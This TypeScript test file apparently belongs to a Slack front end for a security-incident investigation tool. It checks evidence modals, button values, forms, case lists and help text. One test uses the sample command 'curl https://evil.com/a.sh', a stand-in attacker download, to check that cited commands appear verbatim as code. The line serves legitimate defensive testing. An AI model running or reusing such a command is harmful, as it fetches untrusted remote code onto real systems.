import { describe, expect, it } from "vitest";
import { LARGEST_BATCH } from "../../../src/domain/queue.js";
import { batchModal, queueMessage } from "../../../src/slack/blocks/case-lists.js";
import { z } from "zod";
import { evidenceIdsFor, evidenceModal, helpMessage } from "../../../src/slack/blocks/index.js";
import { homeView, investigateForm, parseEvidenceValue } from "../../../src/slack/blocks/index.js";
import { readInvestigateForm, renderPost } from "../../../src/slack/blocks/index.js";
import { aCase, aCitation, aFinding, anEvidence, aRow, INVENTED_QUOTE } from "../../support/case-files.js";
import { threeRoundCase, threeRoundEvidence } from "../../support/case-files.js";
import { ofType, shown } from "./shown.js";

const ROUND = { kind: "round", round: 1 } as const;
const CONCLUSION = { kind: "conclusion", version: 1 } as const;

describe("evidence", () => {
  const file = threeRoundCase();

  it.each([ROUND, CONCLUSION])("is asked for by a button that names %j", (target) => {
    const button = ofType("button", renderPost(target, file, { onCall: null }).blocks).at(-1);
    const { value } = z.object({ value: z.string() }).parse(button);
    expect(parseEvidenceValue(value)).toEqual({ caseId: 41, target });
  });

  it.each(["", "41", "41:round:x", "41:other:1", "99999999999:round:1"])(
    "is not asked for by %j",
    (value) => {
      expect(parseEvidenceValue(value)).toBeNull();
    },
  );

  it("is a round's own calls, or those that a conclusion rests on", () => {
    expect(evidenceIdsFor(file, ROUND)).toEqual(["E1", "E3", "E2"]);
    expect(evidenceIdsFor(file, CONCLUSION)).toEqual(["E1", "E4", "E3", "E5"]);
    expect(evidenceIdsFor(file, { kind: "conclusion", version: 9 })).toEqual([]);
  });

  it("shows the exact query, the row count and the quoted row, but no invented quote", () => {
    const text = shown(evidenceModal(file, threeRoundEvidence(), ROUND).blocks);
    expect(text).toMatch(/E1 · search_logs · Cloud · 1 row\s+0.92 Trustworthy · The key-rotator role/);
    expect(text).toContain('{"terms":["CreateAccessKey","198.51.100.24"]}');
    expect(text).toContain("sourceIPAddress: 198.51.100.24");
    expect(text).toContain("Left out 1 quote that this result does not bear out.");
    expect(text).not.toContain(INVENTED_QUOTE);
  });

  it("gives a quote exactly, as code", () => {
    const quote = "curl https://evil.com/a.sh";
    const evidence = [anEvidence({ rows: [aRow({ command: quote })] })];
    const findings = [aFinding({ citations: [aCitation({ quote })] })];
    const view = evidenceModal(aCase({ evidence, findings }), evidence, ROUND);
    expect(ofType("text", view)).toContainEqual({ type: "text", text: quote, style: { code: true } });
  });

  it("marks a derived quote", () => {
    expect(shown(evidenceModal(file, threeRoundEvidence(), CONCLUSION))).toContain("computed by the query");
  });

  it("keeps the quoted field of a very wide record", () => {
    const padding = Object.fromEntries(Array.from({ length: 300 }, (_, n) => [`field${n}`, "padding"]));
    const evidence = [
      anEvidence({ rows: [aRow({ other: "row" }), aRow({ ...padding, command: "run needle" })] }),
    ];
    const findings = [aFinding({ citations: [aCitation({ quote: "needle", rows: [1] })] })];
    const text = shown(evidenceModal(aCase({ evidence, findings }), evidence, ROUND));
    expect(text).toContain("command: run needle");
    expect(text).not.toContain("other: row");
  });
});

describe("the form", () => {
  it("gives back its channel and what was typed", () => {
    const view = {
      ...investigateForm("C0ALERTS"),
      state: { values: { alert: { text: { value: " odd " } } } },
    };
    expect(readInvestigateForm(view)).toEqual({ channel: "C0ALERTS", text: "odd" });
    expect(readInvestigateForm({})).toBeNull();
  });
});

describe("lists of cases", () => {
  const site = "https://a-company-with-a-long-name.enterprise.slack.com/";

  it("link to each thread and say why a person is needed", () => {
    const cases = [threeRoundCase({ needsPerson: "Rejected twice." })];
    const view = homeView([{ list: "waiting", page: 0, size: 1, total: 1, incidents: 0, cases }], [], site);
    expect(ofType("link", view)).toMatchObject([
      { url: expect.stringContaining(`${site}archives/`), text: "Case 41" },
    ]);
    expect(shown(view)).toMatch(/Needs someone[^]*Awaiting approval · Benign[^]*Rejected twice/);
  });

  it("say so when there are none", () => {
    expect(queueMessage([], site).text).toContain("There are no cases");
  });

  it("show every case that Approve all covers, however long its words", () => {
    const [title, headline] = ['"'.repeat(500), "\\".repeat(500)];
    const one = {
      id: 2 ** 31 - 1,
      version: 99,
      title,
      headline,
      severity: "critical" as const,
      ts: "1772355600.000001",
    };
    const view = batchModal(
      { channel: "C0123456789", total: 99, cases: Array(LARGEST_BATCH).fill(one) },
      site,
    );
    expect(ofType("link", view)).toHaveLength(LARGEST_BATCH);
    expect(view.private_metadata?.length).toBeLessThan(3000);
  });
});

it("help names every command", () => {
  const text = shown(helpMessage().blocks);
  for (const word of ["list", "status", "stop", "reopen", "verdict <name> <why>"])
    expect(text).toContain(word);
});
